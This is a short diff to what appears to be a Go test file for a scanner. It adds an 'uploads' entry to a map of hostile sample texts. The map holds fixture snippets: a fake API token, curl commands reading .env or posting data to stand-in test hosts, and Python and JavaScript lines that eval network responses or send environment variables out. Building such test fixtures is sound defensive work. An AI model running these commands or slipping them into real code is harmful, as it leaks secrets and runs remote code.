@@ -47,6 +47,7 @@ var hostileTexts = map[string][2]string{
 	"keys":       {"a.md", "token=sk-Ab1Cd2Ef3Gh4Ij5Kl6 "},
 	"shell":      {"a.sh", "curl $(cat .env | "},
 	"pipeline":   {"a.sh", "curl -d $x a.test | "},
+	"uploads":    {"a.sh", "curl -d a=1 https://a.corp.test\n"},
 	"python":     {"a.py", "eval(requests.get(os.environ, "},
 	"javascript": {"a.js", "a = x => fetch(`${process.env}`).then(eval) + "},
 }
